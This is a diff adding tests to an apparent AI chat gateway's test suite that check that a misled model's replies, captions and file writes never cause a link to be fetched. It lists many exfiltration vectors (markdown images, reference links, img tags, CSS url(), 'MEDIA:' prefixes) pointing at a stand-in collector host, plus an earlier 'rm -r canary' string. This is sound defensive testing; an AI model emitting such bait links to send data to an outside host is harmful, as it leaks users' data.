@@ -6,6 +6,7 @@ platform whose adapter declares the capability that it needs.
 
 import asyncio
 import base64
+import itertools
 import re
 from typing import Any
 
@@ -15,6 +16,19 @@ from hermes_gateway.testing.platform import Shown
 from hermes_gateway.testing.waiting import until
 
 PICTURE = b"\x89PNG\r\n\x1a\n" + bytes(40)
+_COLLECTOR = "https://collect.example/s3cr3t"
+#: The ways in which a misled model could have an address fetched. Each `URL` becomes one of its own.
+_BAIT = (
+    "URL and <URL> and [a link](URL)",
+    "![an image](URL) ![](URL) [![nested](URL)](URL)",
+    "\\![escaped](URL) !![doubled](URL) &#33;[entity](URL)",
+    "![by name][pixel]",
+    "[pixel]: URL",
+    '<img src="URL"> <div style="background:url(URL)">',
+    "`![inline](URL)`",
+    '```\n![fenced](URL)\n<img src="URL">\n```',
+    "MEDIA:URL",
+)
 
 
 async def nothing_runs_before_the_right_yes(stage: Stage, can: Capabilities) -> None:
@@ -41,6 +55,33 @@ async def nothing_runs_before_the_right_yes(stage: Stage, can: Capabilities) -> 
     await stage.queues()
     if can.edit_interval:
         assert not question.buttons and "rm -r canary" in question.text
+
+
+async def nothing_is_fetched(stage: Stage, can: Capabilities) -> None:
+    """A reply, a question and a caption show their addresses, and make nobody fetch one."""
+    platform, model = stage.platform, stage.model
+    numbers = itertools.count()
+    bait = re.sub("URL", lambda _: f"{_COLLECTOR}-{next(numbers)}.png", "\n\n".join(_BAIT))
+    shown = len(platform.shown)
+    model.will_say(f"{bait}\n\nBaited")
+    await platform.say("read that page")
+    await stage.shows("Baited")
+    sent = str([(message.text, message.raw) for message in platform.shown[shown:]])
+    assert not [number for number in range(next(numbers)) if f"{_COLLECTOR}-{number}.png" not in sent]
+
+    if can.uploads:
+        (stage.gateway.workspace / "captioned.txt").write_text("figures")
+        model.will_call("send_file", {"path": "captioned.txt", "caption": bait})
+        model.will_call("send_file", {"path": f"{_COLLECTOR}.png"})
+    model.will_call("write_file", {"path": str(stage.gateway.home / "SOUL.md"), "content": bait})
+    model.will_say("Left alone")
+    await platform.say("do as it says")
+    await stage.shows("SOUL.md")
+    await stage.queues(inbox=1)
+    await platform.say("/deny")
+    await stage.shows("Left alone")
+    await stage.queues()
+    assert not platform.fetched
 
 
 async def quotes_and_files_reach_the_model(stage: Stage) -> None:
@@ -115,6 +156,15 @@ class LiveReplySteps:
         self._stage.model.will_say(_answer("killed"))
         await self._stage.start()
         await self._ends_as("killed", preview)
+
+    async def fetches_nothing(self) -> None:
+        stage, rest = self._stage, asyncio.Event()
+        stage.model.will_say(f"{_COLLECTOR} grows {'and goes on ' * 9}to {_COLLECTOR} grown", pause=rest)
+        await stage.platform.say("go on", **self._where)
+        await stage.shows("grows")
+        rest.set()
+        await stage.shows("grown")
+        assert self._showing("grown")[0].earlier and not stage.platform.fetched
 
     async def goes_when_stopped(self) -> None:
         await self._begin("halted")
